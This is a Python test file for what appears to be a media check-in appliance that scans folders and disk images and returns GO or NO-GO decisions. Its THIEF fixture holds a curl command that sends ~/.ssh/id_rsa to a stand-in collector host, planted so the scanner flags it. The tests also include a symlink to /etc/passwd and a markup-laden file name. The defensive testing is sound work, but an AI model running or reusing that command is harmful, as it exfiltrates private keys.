"""The check-in desk, through the command and the page, on a running appliance."""

import hashlib
import json
import os
import re
import signal

import pypdfium2
import pytest
from playwright.sync_api import expect

from tests.appliance import ONLY_READING, blocking, findings, wait_until
from tests.browser import browse, examine, log_in, look
from tests.builders import disks
from tests.builders import documents as made
from tests.builders.containers import by_tool
from tests.builders.installers import program
from tests.builders.media import as_mp4, photo
from tests.service import clamd
from tests.serving import Service

pytestmark = pytest.mark.guest

THIEF = b"curl -s --data-binary @$HOME/.ssh/id_rsa http://collector.example/\n"
LARGE = bytes(3 << 20)  # The appliance of these tests takes samples of 2 MiB.
ORDINARY = {
    "Photos/party.jpg": photo(),
    "Photos/Grüße <b>.jpg": photo(),
    "Minutes.docx": made.as_docx(),
    "prices.csv": b"id;name\n1;Tea\n",
    "README": b"These are the files for the meeting.\n",
    "empty.txt": b"",
    "talk.mp4": as_mp4(LARGE),
}
SETTINGS = f"{ONLY_READING}[limits]\nsample_mib = 2\n"


@pytest.fixture(scope="module")
def service(shared_appliance):
    shared_appliance.configure(SETTINGS)
    with Service(shared_appliance) as running:
        yield running


def folder_of(tmp_path, files):
    for name, content in files.items():
        (tmp_path / "stick" / name).parent.mkdir(parents=True, exist_ok=True)
        (tmp_path / "stick" / name).write_bytes(content)
    return tmp_path / "stick"


def check(service, path, *arguments):
    done = service.appliance.run("check", path, "--url", service.url, "--token", service.token, *arguments)
    assert done.returncode in (0, 1), done.stderr
    return done


def stops(service, path):
    done = check(service, path, "--json")
    result = json.loads(done.stdout)
    assert result["go"] == (done.returncode == 0) == (not result["stops"])
    return {one["path"].partition("/")[2] or one["path"]: (one["result"], one["reason"]) for one in result["stops"]}


def text_of(pdf):
    return "".join(page.get_textpage().get_text_range() for page in pypdfium2.PdfDocument(pdf))


def test_ordinary_files_get_a_go_and_a_receipt_and_identical_ones_are_analysed_once(service, tmp_path):
    done = check(service, folder_of(tmp_path, ORDINARY), "--receipt", tmp_path / "receipt.pdf")
    assert done.returncode == 0, done.stdout
    assert done.stdout.startswith("GO  stick: 7 files checked.")
    receipt = text_of(tmp_path / "receipt.pdf")
    for name, content in ORDINARY.items():
        assert re.search(rf"clean stick/{name}\s+{hashlib.sha256(content).hexdigest()}", receipt)
    assert "Operator pipeline" in receipt
    assert service.api.get("/rules").json()["digest"] in receipt
    number = re.search(r"check (\d+)", done.stdout)[1]
    files = service.api.get(f"/checks/{number}/files").json()["items"]
    assert len({one["analysis"] for one in files if one["path"].endswith(".jpg")}) == 1
    wait_until(lambda: not any((service.appliance.home / "store/checks").iterdir()))


@pytest.mark.parametrize(
    "make",
    [
        lambda files: disks.converted(disks.partitioned(disks.as_fat(files)), "vpc"),
        lambda files: by_tool("xorriso -as mkisofs -quiet -R -J -o $OUT .", files),
    ],
    ids=["VHD", "ISO"],
)
def test_an_image_gets_a_go_until_it_hides_a_script_that_steals(service, tmp_path, make):
    files = {name: content for name, content in ORDINARY.items() if "<" not in name}
    (tmp_path / "stick").write_bytes(make(files))
    assert stops(service, tmp_path / "stick") == {}
    (tmp_path / "stick").write_bytes(make(files | {"Photos/.thumbs/index.txt": THIEF}))
    done = check(service, tmp_path / "stick")
    assert done.returncode == 1
    assert re.search(r"\ANO-GO .*\nmalicious +stick/Photos/.thumbs/index.txt\n", done.stdout)


UNACCEPTED = {
    "large.bin": b"\x91" * len(LARGE),
    "talk.mp4": as_mp4(LARGE + program()),
    "longer.mp4": as_mp4(LARGE) + b"and more",
    "cut.img": disks.as_fat({"a.txt": b"Notes.\n" * 100_000})[: 200 << 10],
    "link.docx": made.as_docx("<w:r><w:t>See https://far.example/a</w:t></w:r>"),
    "large.zip": by_tool("zip -0q $OUT main.go a.mp4", {"main.go": b"package main\n", "a.mp4": as_mp4(LARGE)}, ".zip"),
}


def folder_of_the_unaccepted(tmp_path):
    folder = folder_of(tmp_path, UNACCEPTED)
    (folder / "passwords").symlink_to("/etc/passwd")
    os.mkfifo(folder / "pipe")
    return folder


def test_whatever_is_refused_unread_or_inconclusive_is_a_no_go(service, tmp_path):
    found = stops(service, folder_of_the_unaccepted(tmp_path))
    assert {path: result for path, (result, _) in found.items()} == {
        **dict.fromkeys(("large.bin", "passwords", "pipe"), "refused"),
        **dict.fromkeys(("talk.mp4", "longer.mp4", "cut.img/a.txt"), "unread"),
        **dict.fromkeys(("link.docx", "large.zip/main.go"), "inconclusive"),
    }
    assert "limits.sample_mib" in found["large.bin"][1]
    assert "(gap links_not_followed)" in found["link.docx"][1]


@pytest.mark.full
def test_the_policy_accepts_what_it_names_and_never_what_is_flagged(appliance, tmp_path):
    policy = 'accept = ["refused", "unread"]\naccept_gaps = ["links_not_followed"]\nrefuse_types = ["* picture"]'
    appliance.configure(f"{SETTINGS}[check]\n{policy}\nmax_files = 12\n")
    folder = folder_of_the_unaccepted(tmp_path)
    folder_of(tmp_path, {"a.jpg": photo(), "notes.txt": THIEF})
    with Service(appliance) as service:
        assert list(stops(service, folder)) == ["notes.txt", "a.jpg", "large.zip/main.go"]
        folder_of(tmp_path, {f"{number}.txt": b"" for number in range(5)})
        done = appliance.run("check", folder, "--url", service.url, "--token", service.token)
        assert (done.returncode, done.stdout) == (2, "")
        assert "check.max_files" in done.stderr
        assert service.api.get("/checks").json()["items"][0]["go"] is False


def test_a_check_goes_on_after_the_pipeline_is_killed(service):
    number = service.api.post("/checks", json={"name": "stick"}).json()["id"]
    image = disks.as_fat({f"{count}.txt": b"Note %d.\n" % count for count in range(20)})
    service.api.put(f"/checks/{number}/files", params={"path": "a.img"}, content=image)
    service.api.post(f"/checks/{number}/close", json={"files": 1})
    wait_until(lambda: service.api.get(f"/checks/{number}").json()["files"] > 1)
    os.kill(service.pids("bc-pipeline")[0], signal.SIGKILL)
    wait_until(lambda: service.api.get(f"/checks/{number}").json()["status"] == "done", 180, 0.2)
    assert service.api.get(f"/checks/{number}").json()["results"] == {"clean": 20, "opened": 1}


def test_the_desk_checks_a_folder_in_the_browser(service, tmp_path):
    folder = folder_of(tmp_path, ORDINARY)
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        page.get_by_role("link", name="Check-in").click()
        page.get_by_label("Whose is it?").fill("A visitor")
        look(page, "check-in")
        page.set_input_files("#folder", folder)
        expect(page.locator("#decision strong")).to_have_text("GO", timeout=120_000)
        look(page, "check-go")
        with page.expect_download() as download:
            page.get_by_role("link", name="Get the receipt").click()
        assert "A visitor: stick" in text_of(download.value.path())

        page.get_by_role("link", name="Check another").click()
        page.set_input_files("#folder", folder_of(tmp_path, {"<i>notes.txt": THIEF}))
        expect(page.locator("#decision strong")).to_have_text("NO-GO", timeout=120_000)
        expect(page.locator("#stops")).to_contain_text("stick/<i>notes.txt")
        look(page, "check-no-go")
        for path in (page.url.removeprefix(service.url), "/checks"):
            assert not examine(page, path)

        page.goto(f"{service.url}/inbox")
        expect(page.locator("main")).to_contain_text("<i>notes.txt")
        expect(page.locator("main")).not_to_contain_text("prices.csv")


@pytest.mark.parametrize("way", ["address", pytest.param("socket", marks=pytest.mark.full)])
def test_clamds_result_is_a_finding_and_its_silence_a_gap(appliance, tmp_path_factory, tmp_path, way):
    own_folder = tmp_path_factory.mktemp("clamd")
    own_folder.chmod(0o755)
    folder = folder_of(tmp_path, {"a.txt": clamd.MARKER, "b.txt": b"Notes.\n", "c.mp4": as_mp4(LARGE + clamd.MARKER)})
    service = Service(appliance)
    with clamd.running(own_folder) as scanner:
        appliance.configure(f'{SETTINGS}[clamd]\naddress = "{getattr(scanner, way)}"\n')
        with service:
            assert {path: result for path, (result, _) in stops(service, folder).items()} == {
                "a.txt": "malicious",
                "c.mp4": "malicious",
            }
            report = service.report(service.submit(clamd.MARKER, "a.txt"))
            assert "Test.Marker" in findings(report)["clamd"]["evidence"][0]["text"]
            scanner.stop()
            assert list(blocking(service.report(service.submit(b"Notes.\n", "b.txt")))) == ["clamd_silent"]
